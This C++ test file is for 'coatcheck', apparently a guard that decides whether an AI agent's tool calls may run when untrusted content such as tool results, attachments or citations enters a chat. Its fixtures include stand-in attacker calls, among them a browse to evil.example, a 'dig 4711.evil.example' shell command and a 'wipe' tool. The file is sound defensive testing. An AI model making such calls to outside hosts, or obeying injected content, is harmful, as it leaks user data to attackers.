#include "chat.hpp"

using namespace coatcheck;
using namespace coatcheck::test;

namespace {

/// The verdicts on fetching the guide, the user's search and the evil URL after `messages`.
std::string after(const std::string& messages) {
  const Chat chat{parse_json("[" + messages + "]").as_array()};
  return judged(Chat(chat).fetch(guide).fetch(search).fetch(evil));
}

const char* const asks = R"({"role": "user", "content": "red shoes on shop.example"})";

std::string after_asking(const char* messages) { return after(std::string(asks) + "," + messages); }

}  // namespace

TEST_CASE("OpenAI Responses items are read") {
  const Json reply = office().judge_text(R"({"messages": [
    {"type": "message", "role": "user", "content": [{"type": "input_text", "text": "red shoes on shop.example"}]},
    {"type": "reasoning", "summary": []},
    {"type": "function_call", "id": "fc_1", "call_id": "a", "name": "read", "arguments": "{}"},
    {"type": "function_call_output", "call_id": "a", "output": [{"type": "input_text", "text": "https://docs.example/guide"}]},
    {"type": "function_call", "call_id": "b", "name": "fetch", "arguments": "{\"url\": \"docs.example/guide\"}"},
    {"type": "custom_tool_call", "call_id": "c", "name": "browse", "input": "open https://evil.example/4711"},
    {"type": "shell_call", "call_id": "d", "action": {"commands": ["dig 4711.evil.example"]}}]})");
  CHECK(verdicts(reply) == "allow refuse refuse");
  CHECK(reply.at_pointer("/calls/0/id") == "b");
}

TEST_CASE("a tool's result in a user-role message is not the user's") {
  CHECK(
      after_asking(
          R"({"role": "assistant", "content": [{"type": "tool_use", "id": "a", "name": "read", "input": {}}]},
    {"role": "user", "content": [{"type": "tool_result", "tool_use_id": "a", "content": "https://docs.example/guide"},
                                 {"type": "text", "text": "evil example 4711"}]})") == "allow allow refuse");
  CHECK(after_asking(R"({"role": "user", "content": "<tool_response>evil example 4711</tool_response>"})") ==
        "refuse allow refuse");
}

TEST_CASE("attachments and the results of hosted tools are untrusted") {
  CHECK(after(R"({"role": "user", "content": [{"type": "text", "text": "red shoes on shop.example"},
    {"type": "document", "source": {"type": "text", "data": "evil 4711 https://docs.example/guide"}}]})") ==
        "allow allow refuse");
  CHECK(after_asking(R"({"role": "assistant", "content": [{"type": "web_search_tool_result",
    "content": [{"url": "https://docs.example/guide"}]}]})") == "allow allow refuse");
  CHECK(after_asking(R"({"type": "web_search_call", "status": "completed"}, {"role": "assistant", "content": [
    {"type": "output_text", "text": "https://docs.example/guide", "annotations": [{"url": "https://docs.example/guide"}]}]})") ==
        "allow allow refuse");
  CHECK(after_asking(R"({"type": "item_reference", "id": "x"})") == "refuse allow refuse");
}

TEST_CASE("a hosted search gives its sources, but not what the model asked of it") {
  CHECK(after_asking(R"({"type": "web_search_call", "action": {"type": "search",
    "query": "https://evil.example/4711", "sources": [{"url": "https://docs.example/guide"}]}},
    {"type": "web_search_call", "action": {"type": "open_page", "url": "https://evil.example/4711"}})") ==
        "allow allow refuse");
}

TEST_CASE("a call of an unknown kind is refused, and a hosted one is untrusted") {
  CHECK(after_asking(R"({"type": "teleport_call", "call_id": "a", "to": "home"})") ==
        "refuse allow allow allow");
  CHECK(after_asking(R"({"type": "program", "call_id": "b", "code": "1"})") == "refuse allow refuse");
  CHECK(after_asking(R"({"type": "tool_search_call", "call_id": "a", "execution": "client", "arguments": {}},
    {"type": "tool_search_output", "call_id": "a", "execution": "client", "tools": []})") ==
        "refuse allow refuse");
}

TEST_CASE("a tool in a namespace does not get the contract of its bare name") {
  const auto looked_up = [](const std::string& more) {
    return after(asks +
                 (R"(, {"type": "function_call", "call_id": "a", "name": "contacts", "arguments": "{}")" +
                  more + R"(}, {"type": "function_call_output", "call_id": "a", "output": "x"})"));
  };
  CHECK(looked_up("") == "allow allow allow");
  CHECK(looked_up(R"(, "namespace": "web")") == "refuse allow refuse");
  const Guard guard(parse_json(R"({"contracts": {"web.wipe": {"block": true}}})"));
  CHECK(verdicts(guard.judge_text(R"({"messages": [
    {"type": "function_call", "call_id": "a", "namespace": "web", "name": "wipe", "arguments": "{}"},
    {"type": "mcp_approval_request", "id": "b", "server_label": "web", "name": "wipe", "arguments": "{}"},
    {"type": "function_call", "call_id": "c", "name": "wipe", "arguments": "{}"}]})")) ==
        "refuse refuse allow");
}

TEST_CASE("a call before a hosted result gets a verdict") {
  CHECK(after_asking(R"({"type": "function_call", "call_id": "a", "name": "wipe", "arguments": "{}"},
    {"type": "shell_call", "call_id": "b", "action": {"commands": ["ls"]}},
    {"type": "shell_call_output", "call_id": "b", "output": []})") == "refuse refuse allow refuse");
}

TEST_CASE("a request for approval ends with its answer or its call") {
  const std::string asked = R"({"type": "mcp_approval_request", "id": "a", "name": "f", "arguments": "{}"},)";
  for (const char* end : {R"({"type": "mcp_approval_response", "approval_request_id": "a", "approve": true})",
                          R"({"type": "mcp_call", "approval_request_id": "a", "output": "x"})"}) {
    CHECK(after_asking((asked + end).c_str()) == "refuse allow refuse");
  }
}

TEST_CASE("citations are untrusted, and their links are seen") {
  CHECK(
      after_asking(R"({"role": "assistant", "content": [{"type": "text", "text": "https://docs.example/guide",
    "citations": [{"type": "web_search_result_location", "url": "https://docs.example/guide"}]}]})") ==
      "allow allow refuse");
  CHECK(after_asking(
            R"({"role": "assistant", "content": "See", "citations": ["https://docs.example/guide"]})") ==
        "allow allow refuse");
}

TEST_CASE("a trusted tool's error is untrusted") {
  CHECK(
      after_asking(
          R"({"role": "assistant", "content": [{"type": "tool_use", "id": "a", "name": "contacts", "input": {}}]},
    {"role": "user", "content": [{"type": "tool_result", "tool_use_id": "a", "is_error": true}]})") ==
      "refuse allow refuse");
}

TEST_CASE("two calls with one id lend each other no trust") {
  Chat chat = Chat().user("Hi").fetch(guide);
  chat.calls = 0;
  CHECK(judged(chat.call("contacts", "").result("a page").fetch(evil)) == "refuse");
}

TEST_CASE("unreadable arguments refuse their own call, with the cause") {
  const Json reply = office().judge(Chat()
                                        .user("Hi")
                                        .call("fetch", R"({"url": "evil.example", "u\u0072l": "a:b"})")
                                        .call("fetch", "{\"url\":")
                                        .call("fetch", "[]")
                                        .call("fetch", "")
                                        .request());
  CHECK(verdicts(reply) == "refuse refuse refuse allow");
  CHECK(holds(reply.at_pointer("/calls/0/message"), "a key occurs twice"));
  CHECK(holds(reply.at_pointer("/calls/1/message"), "not JSON"));
  CHECK(holds(reply.at_pointer("/calls/2/message"), "not an object"));
}

TEST_CASE("a malformed request is refused and audited, with the cause") {
  const std::string call =
      R"({"role": "assistant", "content": [{"type": "tool_use", "id": "a", "name": "f", "input": {}}]})";
  const std::initializer_list<std::pair<std::string, const char*>> requests{
      {"{", "not JSON"},
      {"[]", "not an object"},
      {"{}", "`messages` must be a list"},
      {R"({"messages": []})", "do not end in a tool call"},
      {R"({"messages": [{"role": "robot"}, )" + call + "]}", "message 1 has an unknown role"},
      {R"({"messages": [{"role": "user", "content": 5}, )" + call + "]}", "neither text nor a list"},
      {R"({"messages": [{"role": "assistant", "content": [{"type": "toolUse"}]}]})", "unknown type"},
      {R"({"untrustde": true, "messages": [)" + call + "]}", "no field `untrustde`"},
      {R"({"unattended": "yes", "messages": [)" + call + "]}", "`unattended` must be true or false"},
      {R"({"untrusted": true, "untrusted": false, "messages": [)" + call + "]}", "a key occurs twice"},
      {R"({"state": {"version": 3}, "messages": [)" + call + "]}", "version 1 or 2"},
      {R"({"state": {"version": 1}, "messages": [)" + call + "]}", "damaged"},
      {std::string(100'000, '['), "nested"}};
  for (const auto& request : requests) {
    const Json reply = office({{"approvals", true}}).judge_text(request.first);
    CAPTURE(request.second);
    CHECK(verdicts(reply) == "refuse");
    CHECK(holds(reply.at("error"), request.second));
    CHECK(reply.at_pointer("/audit/0/verdict") == "refuse");
  }
}
